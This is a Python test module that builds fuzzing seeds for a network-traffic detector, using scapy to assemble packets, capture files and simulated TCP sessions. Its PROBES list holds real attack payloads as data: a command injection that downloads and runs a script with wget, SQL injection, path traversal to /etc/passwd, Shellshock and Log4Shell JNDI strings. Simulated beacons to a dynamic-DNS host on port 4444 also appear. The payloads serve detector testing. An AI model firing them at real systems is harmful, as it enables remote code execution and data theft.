"""Valid inputs for each fuzz target to start from."""

import gzip

from scapy.layers import kerberos
from scapy.layers.dhcp import BOOTP, DHCP
from scapy.layers.dns import DNS, DNSQR, DNSRR
from scapy.layers.inet import ICMP, IP, TCP, UDP, fragment
from scapy.layers.inet6 import ICMPv6EchoRequest, IPv6, IPv6ExtHdrFragment, IPv6ExtHdrHopByHop, fragment6
from scapy.layers.l2 import ARP, Dot1Q
from scapy.layers.sctp import SCTP

from rimewatch_trainer.simulator import Scene
from rimewatch_trainer.simulator.beacons import Beacon
from rimewatch_trainer.simulator.corpus import SCENARIOS
from rimewatch_trainer.simulator.logins import SERVICES
from tests.detect.test_spoof import ATTACKS
from tests.fuzz import industrial
from tests.fuzz.decoder import RECORD
from tests.site.test_kinds import SAYINGS
from tests.support import lan, pcapng
from tests.support.captures import pcap_bytes
from tests.support.control import CONTROL, IRC
from tests.support.wrappings import RECEIVER, SENDER, WRAPPINGS, ether

OUT, BACK = IP(src="10.0.0.1", dst="10.0.0.2"), IP(src="10.0.0.2", dst="10.0.0.1")
SIX = IPv6(src="2001:db8::a", dst="2001:db8::b")
PROBES = (
    b"GET /ping?ip=1%3Bwget+http://10.0.0.9/a;sh${IFS}a&id=1'+or+'1'='1 HTTP/1.1\r\n\r\n",
    b"GET /a/..%252f../%2e%2e/etc/passwd HTTP/1.1\r\nUser-Agent: () { :; }; id\r\nX: ${jndi:ldap://a/b}\r\n\r\n",
    b'POST /set HTTP/1.1\r\nContent-Length: 31\r\n\r\n{"name": "$(id)<?php md5(1);?>"}',
)


def file_seeds():
    frame = bytes(ether() / OUT / UDP())
    plain = pcap_bytes([frame, frame])
    yield from (plain, plain + plain, gzip.compress(plain), b"\x4d\x3c\xb2\xa1" + plain[4:])
    for order in "<>":
        yield (
            pcapng.section(order)
            + pcapng.interface(resolution=9, shift=5, order=order)
            + pcapng.interface(101, resolution=0x8A, order=order)
            + pcapng.packet(10**18, frame, order=order)
            + pcapng.block(5, bytes(12), order)
            + pcapng.simple_packet(frame, order)
        )


def packet_seeds():
    for link, _, _, wrap in WRAPPINGS.values():
        yield _records([wrap(OUT / TCP()), wrap(SIX / UDP() / b"x")], link)
    for exchange in _exchanges():
        yield _records([ether() / packet for packet in exchange])
    for _, traffic in ATTACKS.values():
        yield _records([frame for _, frame in sorted(traffic())[:12]])
    for frames in _logins():
        yield _records(frames)
    for scene in _covert_scenes():
        yield _records([frame for _, frame, _ in scene.recorded()][:12])
    yield from (_records([frame for _, frame in says]) for says, _ in SAYINGS)
    switch = lan.lldp(0, SENDER, RECEIVER, "switch", "10.0.0.3", 4)
    yield _records([frame for _, frame in switch + lan.netbios(1, lan.HMI, "hmi") + lan.mdns(2, lan.HMI, "hmi")])


def _logins():
    """A refused login at each service."""
    for service in SERVICES.values():
        scene = Scene(1)
        login = service(scene, scene.host())
        login.port = login.ports[0]
        login.session(scene.host(), 0, [("admin", "guess")])
        yield [frame[:300] for _, frame, _ in scene.recorded()][:24]
    asked = kerberos.KRB_AS_REQ(reqBody=kerberos.KRB_KDC_REQ_BODY(cname=kerberos.PrincipalName.fromUPN("a@b")))
    yield [
        ether() / OUT / UDP(sport=999, dport=88) / kerberos.Kerberos(root=asked),
        ether() / BACK / UDP(sport=88, dport=999) / kerberos.Kerberos(root=kerberos.KRB_ERROR(errorCode=24)),
    ]


def _covert_scenes():
    for scenario in SCENARIOS:
        if scenario.family == "tunnel" or scenario.name.startswith("made_up"):
            scenario.play(scene := Scene(1))
            scene.first = 0
            yield scene
    for speaks in ("binary", "tls", "http"):
        scene = Scene(1)
        Beacon(4444, 5, 4, False, speaks, name="a.duckdns.org").play(scene, scene.host(), scene.remote())
        yield scene


def _records(frames, link=1):
    return b"".join(RECORD.pack(link, 2, 0, len(frame)) + frame for frame in map(bytes, frames))


def _connection(port, *lines):
    """A whole TCP connection, in which the client and the server speak by turns."""
    turns = [("S", b""), ("SA", b""), *(("PA", line) for line in lines), ("FA", b""), ("R", b"")]
    for number, (flags, line) in enumerate(turns):
        ip, ports = (BACK, (port, 40000)) if number % 2 else (OUT, (40000, port))
        yield ip / TCP(sport=ports[0], dport=ports[1], flags=flags, seq=number * 100) / line


def _exchanges():
    yield _connection(80, b"GET / HTTP/1.1\r\nAuthorization: Basic eA==\r\n\r\n", b"HTTP/1.1 401 No\r\n\r\n")
    for request in PROBES:
        yield _connection(80, request, b"HTTP/1.1 200 OK\r\n\r\nuid=0(root) gid=0(root)\nroot:x:0:0:")
    yield _connection(21, b"PASS x\r\n", b"530 Login incorrect.\r\n")
    yield _connection(22, b"SSH-2.0-a\r\n", b"SSH-2.0-b\r\n", bytes(48), bytes(48))
    yield _connection(23, b"root\r\n", b"Login incorrect\r\nlogin: ")
    yield _connection(1883, b"\x10\x0c\x00\x04MQTT\x04\xc2\x00\x3c\x00\x00", b"\x20\x02\x00\x05")
    yield _connection(143, b"", b"* OK\r\n", b"a LOGIN u p\r\n", b"a NO x\r\n", b"b LOGIN u q\r\n", b"b OK x\r\n")
    yield _connection(445, *(b"\0\0\0\x40\xfeSMB\x40\0\0\0" + rest for rest in (bytes(8), b"\0\0\0\0\x01\0\0\0")))
    yield _connection(5432, b"\0\0\0\x10\0\x03\0\0user\0a\0\0", b"R\0\0\0\x08\0\0\0\0")
    yield _connection(443, b"\x16\x03\x01\x00\x04\x01\x00\x00\x00", b"\x17\x03\x03\x00\x01x")
    yield from (_connection(4444, *turns) for turns in (*CONTROL.values(), IRC))
    yield [OUT / TCP(dport=port) for port in range(40)]
    yield [IP(src=f"10.1.0.{host}", dst="10.0.0.2") / UDP(dport=9) for host in range(60)]
    yield [OUT / UDP(dport=9), BACK / ICMP(type=3, code=3) / OUT / UDP(dport=9), OUT / ICMP(), BACK / ICMP(type=0)]
    yield [OUT / SCTP(), SIX / IPv6ExtHdrHopByHop() / ICMPv6EchoRequest()]
    yield fragment(OUT / TCP() / bytes(8), 8) + fragment6(SIX / IPv6ExtHdrFragment() / UDP() / bytes(60), 96)
    yield [Dot1Q(vlan=vlan) / ip / UDP() for vlan in (1, 2, 2) for ip in (OUT, BACK)]
    yield [ARP(op=op, psrc="10.0.0.1", pdst="10.0.0.2", hwsrc=mac) for op in (1, 2) for mac in (SENDER, RECEIVER)]
    question = DNSQR(qname="a.example")
    answers = [DNSRR(rrname="a.example", rdata="10.0.0.9"), DNSRR(rrname="a.example", type="AAAA", rdata="2001:db8::9")]
    yield [OUT / UDP(sport=999) / DNS(qd=question), BACK / UDP(dport=999) / DNS(qr=1, qd=question, an=answers)]
    lease = BOOTP(chaddr=bytes.fromhex(SENDER.replace(":", "")))
    yield [
        OUT / UDP(sport=68, dport=67) / lease / DHCP(options=[("message-type", 3), ("hostname", b"plc"), "end"]),
        BACK / UDP(sport=67, dport=68) / BOOTP(op=2, yiaddr="10.0.0.1") / DHCP(options=[("message-type", 5), "end"]),
    ]


SEEDS = {"files": file_seeds, "decoder": packet_seeds, "meter": packet_seeds, "industrial": industrial.seeds}
